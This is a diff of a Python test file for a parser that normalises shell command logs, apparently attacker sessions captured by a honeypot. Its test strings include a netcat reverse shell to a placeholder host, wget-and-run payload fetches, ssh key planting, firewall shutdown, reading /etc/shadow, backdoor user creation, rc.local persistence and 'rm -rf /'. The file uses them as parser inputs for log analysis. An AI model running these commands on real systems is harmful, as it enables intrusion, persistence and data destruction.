@@ -45,6 +45,10 @@ def visit(*lines):
         ("ifconfig ath0 hw ether aa:bb:cc:dd:ee:ff", "ifconfig ath<*> hw ether <*>"),
         ("enable\0\r\nsystem\0", "enable; system"),
         ("echo 'it is  open", "echo it is open"),
+        ("/etc/init.d/iptables stop; systemctl stop nginx.service", "service iptables stop; systemctl stop nginx"),
+        ("sudo -u pilot timeout 5s ./a /etc/shadow ssh", "./<file> /etc/shadow <*>"),
+        ("useradd -m -p letmein eve; passwd root", "useradd -m -p <*> <*>; passwd root"),
+        ("\x16\x03\ufffdk\ufffd Zq 7;\ufffd!", "<bytes>"),
         ("STOR payload", "STOR <file>"),
         ("RETR /data/config.ini", "RETR /data/config.ini"),
         ("AT*COMWDG", "AT*COMWDG"),
@@ -72,6 +76,10 @@ TEMPLATES = [
     "nc {host} {n} -e /bin/sh; ping -c {n} {host}; echo nameserver {host} > /etc/resolv.conf; kill -{n} {n}",
     "echo {token}; echo root:{a}; /bin/busybox {token}; echo ssh-rsa {token} {b} >> .ssh/authorized_keys; sleep {n}",
     "wget -qO{a} {url}; wget --output-document={b} {url}; nohup python3 {b} > {a} 2>&1; head -n {n} {a}",
+    "pkill -f {a}; killall -{n} {b}; ./{a} {b}; sh {a} {b}; screen -dmS {a} ./{b}; java -jar {a}; scp -t -r /{a}",
+    "systemctl enable {a}; service {b} start; useradd -p {a} {b}; openssl enc -in {a}; for f in {a} {b}; xxd -r {a}",
+    "cat /root/{a}; cp /usr/bin/{a} {b}; echo /usr/bin/{a} >> /etc/rc.local; rm /proc/sys/fs/.{a}; sudo -u {a} id",
+    "hive-passwd {a}; usermod -aG sudo {b}; curl -A {a} {url}",
 ]
 
 
@@ -115,6 +123,7 @@ def test_a_disguised_copy_has_the_same_steps(template):
     [
         ("uname -a", "uname -a -a -a uname -a"),
         ("uname -a", "\x1b[A\x1b[1;31muname\x1b[0m -a"),
+        ("echo $(whoami):letmein", "echo $(whoami):secret"),
         ("rm -rf a", "rm -rfrfrf a b c d"),
         ("echo hello world", "echo hello world hello world world"),
         ("cp /bin/echo a", "cp /bin/echo a /bin/echo a"),
@@ -133,7 +142,8 @@ def test_different_commands_stay_different():
         echo hello; echo goodbye; echo HELLO; echo strengths; cat /etc/shadow; cat /etc/passwd; cat /proc/cpuinfo;
         uname -a; uname -m; ls /opt/alpha; ls /opt/bravo; pkill xmrig; pkill telnetd; rm /etc/passwd; rm x; rm -rf /;
         rm /data/config.ini; echo a > x; echo a >> x; base64 -d; md5sum; sha256sum; frobnicate; AT*REF takeoff;
-        AT*REF land;
+        AT*REF land; smbclient; cfdisk; pvscan; pip3 list; busybox hostid; busybox ipcalc; /usr/bin/lshw; ./lshw;
+        /etc/init.d/ssh stop; /etc/init.d/cron stop; cat /bin/echo; cat /bin/ls; pkill dropbear; passwd root;
     """
     assert len(steps(text)) == text.count(";")
 
@@ -187,8 +197,17 @@ def test_new_bytes_counts_each_unknown_step_once_in_utf8():
     assert new_bytes(["ls", "echo é", "echo é", "id"], {"id"}) == 2 + 7
 
 
-@pytest.mark.parametrize("alphabet", [string.ascii_lowercase, string.ascii_letters, string.hexdigits])
-def test_most_random_tokens_are_masked(alphabet):
+@pytest.mark.parametrize(
+    "alphabet", [string.ascii_lowercase, string.ascii_uppercase, string.ascii_letters, string.hexdigits]
+)
+@pytest.mark.parametrize(("length", "least"), [(6, 0.7), (12, 0.9)])
+def test_most_random_tokens_are_masked(alphabet, length, least):
     rng = random.Random(1)
-    masked = sum(steps("echo " + "".join(rng.choices(alphabet, k=12))) == ("echo <*>",) for _ in range(300))
-    assert masked >= 270
+    masked = sum(steps("echo " + "".join(rng.choices(alphabet, k=length))) == ("echo <*>",) for _ in range(300))
+    assert masked >= least * 300
+
+
+@pytest.mark.parametrize("case", [str.lower, str.title, str.upper])
+def test_english_words_are_not_taken_for_random_tokens(case):
+    words = set(map(case, re.findall(r"\b[a-z]{5,}\b", shared("data/logs/LICENSE-GPL-3.0.txt").read_text())))
+    assert sum(steps(f"echo {word}") != (f"echo {word}",) for word in words) <= 0.01 * len(words)
